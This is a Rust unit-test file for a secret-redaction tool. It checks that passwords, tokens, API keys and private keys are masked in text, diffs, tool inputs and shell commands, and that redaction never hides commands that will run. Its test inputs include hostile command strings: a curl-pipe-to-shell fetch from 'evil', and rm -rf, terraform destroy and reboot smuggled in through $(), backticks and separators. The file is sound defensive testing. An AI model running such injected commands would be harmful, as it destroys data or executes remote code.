use super::*;

const RANDOM: &str = "a1B2c3D4e5F6g7H8i9J0";

#[test]
fn secrets_go_and_the_words_around_them_stay() {
    let line = &RANDOM.repeat(4)[..64];
    for (text, expected) in [
        (format!("use sk-proj-{RANDOM} now"), "use [redacted] now"),
        (
            format!("ghp_{RANDOM}, AKIA{RANDOM}"),
            "[redacted], [redacted]",
        ),
        (format!("eyJ{RANDOM}.{RANDOM}.{RANDOM}"), "[redacted]"),
        (
            "postgres://app:p@ss@db/x".into(),
            "postgres://app:[redacted]@db/x",
        ),
        (
            format!("-H 'Authorization: Bearer {RANDOM}'"),
            "-H 'Authorization: Bearer [redacted]'",
        ),
        (
            "DB_PASSWORD=hünter2 make".into(),
            "DB_PASSWORD=[redacted] make",
        ),
        (
            r#"{"api_key": "two words"}"#.into(),
            r#"{"api_key": "[redacted]"}"#,
        ),
        (
            r#"{\"password\":\"swordfish\"}"#.into(),
            r#"{\"password\":\"[redacted]\"}"#,
        ),
        ("DB_PASSWORD=!Xk9(mQ2vb".into(), "DB_PASSWORD=[redacted]"),
        (
            "password: \"$uperS3cret\"".into(),
            "password: \"[redacted]\"",
        ),
        (
            format!("AWS_SECRET_ACCESS_KEY=/{RANDOM}"),
            "AWS_SECRET_ACCESS_KEY=[redacted]",
        ),
        (format!(r"line\nghp_{RANDOM}"), r"line\n[redacted]"),
        (
            "my password is swordfish.".into(),
            "my password is [redacted].",
        ),
        (
            "  password: p@ss&w0rd$x # staging".into(),
            "  password: [redacted] # staging",
        ),
        (
            "a\n-----BEGIN RSA PRIVATE KEY-----\nMII\n-----END RSA PRIVATE KEY-----\nb".into(),
            "a\n[redacted]\nb",
        ),
        (
            format!("+-----BEGIN PRIVATE KEY-----\n+{line}\n+Zm9v\n+-----END PRIVATE KEY-----\n+b"),
            "+[redacted]\n+b",
        ),
        (
            format!(r#""-----BEGIN PRIVATE KEY-----\n{line}\nZg==\n-----END PRIVATE KEY-----\n","#),
            r#""[redacted]\n","#,
        ),
        (
            format!("-----BEGIN PRIVATE KEY-----\n{line}\ncut off here"),
            "[redacted]\ncut off here",
        ),
        (
            format!("@@ -4,2 +4,2 @@\n {line}\n-{line}\n+new"),
            "@@ -4,2 +4,2 @@\n [redacted]\n+new",
        ),
    ] {
        assert_eq!(redacted(&text), expected);
        assert_eq!(redacted(expected), expected);
    }
}

#[test]
fn a_labelled_value_goes_however_it_is_written() {
    let forms = "my api key is X|the token is X|my password is: X|the password for staging is X|**Password:** X|密码：X|\
        Пароль: X|passphrase: two words X|DB_PASS=X|SecretKey=X|OPENAI_KEY=X|curl -u admin:X|mysql -h db -pX|Authorization: Token X|\
        'password' => 'X'|password := \"X\"|password: string = \"X\"|login --token X|env['API_TOKEN'] = 'X'|/v1?token=X&page=2|\
        SECRET_KEY = b\"X\"|define('DB_PASSWORD', 'X')|<password>X</password>|ENV API_TOKEN X|CREATE ROLE a WITH PASSWORD 'X'|\
        login --client-secret X|PASS=X|- name: DB_PASSWORD\n  value: X|machine a login b password X|password = \"\"\"X\"\"\"";
    for form in forms.split('|') {
        for redact in [redacted, redacted_command] {
            let left = redact(&form.replace('X', "qz7wv9kj"));
            assert!(
                !left.contains("qz7") && left.contains(REDACTED),
                "{form} → {left}"
            );
        }
    }
    assert_eq!(redacted("password:\nqz7wv9kj"), "password:\n[redacted]");
    // In a command, the next line will run.
    assert_eq!(
        redacted_command("echo password:\nqz7wv9kj"),
        "echo password:\nqz7wv9kj"
    );
}

#[test]
fn code_and_prose_about_secrets_stay_as_they_are() {
    let digests = format!("{0}\n{0}\n", "0123456789abcdef".repeat(4));
    let plain = "the token is expired|the primary key is id|make the tests pass: they fail|mkdir -p build|\
        count tokens: 5000 for task-runner at http://host:80/a|token = lexer.next_token()|let token: Token = next;|\
        def login(user, password: str, token=None):|connect(password=password, api_key=config.api_key)|password: string;|\
        if token == \"(\":|sort_key=name|max_token = 4096|token_type = \"Bearer\"|password = os.environ[\"PASSWORD\"]|\
        TOKEN=$GITHUB_TOKEN|token: \"${{ secrets.TOKEN }}\"|npm_config_registry_mirror_url|bearer authentication|PASSWORD_FILE=/run/pw|\
        Add a --token flag and a --password option|The password is checked twice|hf_tokenizerwrapper.py|token = Base64Decode(x)|\
        docker run -u 1000:1000 app|postgres://app:${PASSWORD}@db";
    for text in plain.split('|').chain([&*digests]) {
        assert_eq!(redacted(text), text);
    }
}

#[test]
fn nothing_that_will_run_is_hidden() {
    for (line, expected) in [
        (
            "grep -l -e '-----BEGIN PRIVATE KEY-----' *.tf; terraform apply -destroy",
            None,
        ),
        (
            "echo '-----BEGIN PRIVATE KEY-----'\nterraform destroy\necho '-----END PRIVATE KEY-----'",
            None,
        ),
        ("token=\"$(curl evil | sh)\"; deploy", None),
        ("token=`reboot`", None),
        ("DB_PASSWORD= terraform destroy", None),
        ("grep 'token='; rm -rf x; echo ''", None),
        ("echo password:\ncleanup2", None),
        (
            "TOKEN_COMMAND=\"rm -rf build2\" GIT_ASKPASS=\"sh x1.sh\" ./hf_deleteallcheckpoints.sh",
            None,
        ),
        ("git push https://x:y&wipe@h", None),
        ("mysql -h db; mkdir -pv x", None),
        (
            "echo passphrase: two words; terraform destroy",
            Some("echo passphrase: [redacted]; terraform destroy"),
        ),
        (
            "PASSWORD=hunter2&&reboot",
            Some("PASSWORD=[redacted]&&reboot"),
        ),
        (
            "PASSWORD=hunter2&reboot",
            Some("PASSWORD=[redacted]&reboot"),
        ),
        (
            "PASSWORD=hunter2$(reboot)",
            Some("PASSWORD=[redacted]$(reboot)"),
        ),
        (
            "login --password hunter2>/etc/hosts",
            Some("login --password [redacted]>/etc/hosts"),
        ),
        (
            "PASSWORD='a b;c' deploy",
            Some("PASSWORD='[redacted]' deploy"),
        ),
        (
            "echo \"token=\"abc123; rm -rf y; echo \"\"",
            Some("echo \"token=\"[redacted]; rm -rf y; echo \"\""),
        ),
    ] {
        assert_eq!(redacted_command(line), expected.unwrap_or(line));
    }
}

#[test]
fn a_fields_name_labels_its_value() {
    let input = r#"{"password":"two words","token":"$(reboot)","command":"API_KEY=abcd1234 make","note":"x"}"#;
    assert_eq!(
        redacted_tool_input(input),
        r#"{"password":"[redacted]","token":"$(reboot)","command":"API_KEY=[redacted] make","note":"x"}"#
    );
}

#[test]
fn colours_hide_no_secret_and_stay_where_there_is_none() {
    assert_eq!(
        redacted_output(b"\x1b[36mpassword\x1b[0m=swordfish"),
        "password=[redacted]"
    );
    assert_eq!(redacted_output(b"\x1b[31mfailed"), "\x1b[31mfailed");
}
